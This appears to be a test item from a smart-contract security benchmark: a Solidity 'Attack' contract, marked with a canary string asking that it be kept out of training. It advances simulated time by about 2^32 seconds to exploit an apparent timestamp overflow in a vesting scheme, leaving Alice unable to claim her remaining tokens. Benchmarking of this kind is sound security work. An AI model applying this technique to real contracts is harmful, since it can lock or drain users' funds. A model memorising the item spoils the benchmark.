// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

// Waits until 2^32 seconds after the start. Alice has then released more than seems vested, and cannot get the rest.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 5) return;
        Turns(msg.sender).wait(2 ** 31);
        Turns(msg.sender).wait(2 ** 31 - 400 days);
    }
}
